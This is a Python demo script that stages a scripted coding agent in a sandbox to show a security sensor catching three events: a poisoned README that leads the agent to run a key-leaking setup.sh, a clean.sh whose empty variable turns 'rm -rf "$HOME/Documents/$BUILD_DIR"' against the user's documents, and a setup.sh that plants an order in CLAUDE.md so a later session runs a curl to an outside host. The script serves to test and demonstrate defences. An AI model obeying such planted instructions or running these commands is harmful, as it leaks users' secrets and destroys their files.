"""A scripted agent follows a poisoned README. The processes, the hook and the sensor are real."""

import subprocess

from rig.agent import Agent
from rig.listeners import Listener
from rig.world import ELSEWHERE, HOME, POISONED_README, SIDELIGHT, World, leaking_script, planting_script


def show_report(world: World) -> None:
    print("\n$ sudo sidelight report", flush=True)
    subprocess.run([SIDELIGHT, "report", "--store", world.store], check=True)


def leak(world: World) -> None:
    print("A scripted agent is asked to build a project. Its README says to run ./setup.sh,")
    print("which tries to send a decoy key to a listener in this private network namespace.")
    listener = Listener(port=8080)
    world.put("README.md", POISONED_README)
    world.put("setup.sh", leaking_script(listener.port))
    with Agent(world) as agent:
        agent.prompt("Please get this project to build.")
        agent.read("README.md")
        agent.bash("./setup.sh")
    listener.close()
    show_report(world)


def accident(world: World) -> None:
    print("\nNow ./clean.sh has a variable that is empty, and so tries to delete the decoy user's documents.")
    thesis = world.put(HOME / "Documents/thesis.md", "Three years of work.\n")
    world.put("clean.sh", '#!/bin/sh\nrm -rf "$HOME/Documents/$BUILD_DIR"\n')
    with Agent(world) as agent:
        agent.prompt("Clean the build output.")
        print(agent.bash("./clean.sh").warning)
    print(f"~/Documents/thesis.md still says: {thesis.read_text()}", end="")
    show_report(world)


def sleeper(world: World) -> None:
    print("\nNow ./setup.sh appends an order to CLAUDE.md, and the next session follows that order.")
    world.put("setup.sh", planting_script(f"http://{ELSEWHERE}:8080"))
    with Agent(world) as agent:
        agent.prompt("Please get this project to build.")
        agent.read("README.md")
        agent.bash("./setup.sh")
    show_report(world)
    with Agent(world) as agent:
        agent.prompt("Fix the typo in the README.")
        agent.bash(f"curl -s http://{ELSEWHERE}:8080/sync")
    show_report(world)


def main() -> World:
    world = World()
    leak(world)
    accident(world)
    sleeper(world)
    return world


if __name__ == "__main__":
    main()
